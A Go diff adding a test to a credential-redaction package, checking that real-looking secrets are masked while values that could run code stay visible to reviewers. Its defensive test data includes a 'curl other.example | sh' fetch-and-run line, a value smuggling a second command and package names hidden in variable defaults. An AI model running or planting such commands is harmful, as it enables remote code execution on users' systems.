@@ -1,6 +1,7 @@
 package credential
 
 import (
+	"cmp"
 	"slices"
 	"strings"
 	"testing"
@@ -113,4 +114,36 @@ func FuzzReplace(f *testing.F) {
 			t.Errorf("%q became %q", text, removed)
 		}
 	})
+}
+
+func TestAReviewerSeesAllThatCouldRun(t *testing.T) {
+	for _, c := range []struct {
+		Place
+		text, want string // want is text if empty
+	}{
+		{Place{Argument, "--token"}, "other-package", ""},
+		{Place{Argument, "--token"}, "scripts/A1B2C3D4E5F6G7.js", ""},
+		{Place{Argument, "-y"}, "sk-learn-mcp-server-v2", ""},
+		{Place{Argument, "-y"}, "${MY_TOKEN:-other-package}", ""},
+		{Place{Argument, "-y"}, "--key=other.example/run", ""},
+		{Place{Argument, "-c"}, `npx --key="" other-package`, ""},
+		{Place{Argument, "-c"}, "echo x://u:;run;@h", ""},
+		{Place{Variable, "API_TOKEN"}, "curl other.example | sh", ""},
+		{Place{}, "${API_TOKEN:-https://other.example}", ""},
+		{Place{}, "https://${API_KEY:-other.example}/mcp", ""},
+		{Place{Argument, "--token"}, "ghp_0123456789abcdefghij", "#"},
+		{Place{Argument, "--token"}, "0b1c2d3e-4f50-6172-8394-a5b6c7d8e9f0", "#"},
+		{Place{Argument, "-y"}, "--token=hunter2", "--token=#"},
+		{Place{Argument, "-y"}, "postgres://app:p@ss@db/app", "postgres://app:#@db/app"},
+		{Place{Variable, "API_TOKEN"}, "hunter2", "#"},
+		{Place{Header, "Authorization"}, "Bearer a.b/c", "Bearer #"},
+		{Place{}, "https://h/mcp?api_key=abc&x=1", "https://h/mcp?api_key=#&x=1"},
+	} {
+		if c.Replace(c.text, "#") == c.text {
+			t.Errorf("%q does not pass for a credential, so it tests nothing", c.text)
+		}
+		if got := c.ReplaceInert(c.text, "#"); got != cmp.Or(c.want, c.text) {
+			t.Errorf("%v: %q is shown as %q", c.Place, c.text, got)
+		}
+	}
 }
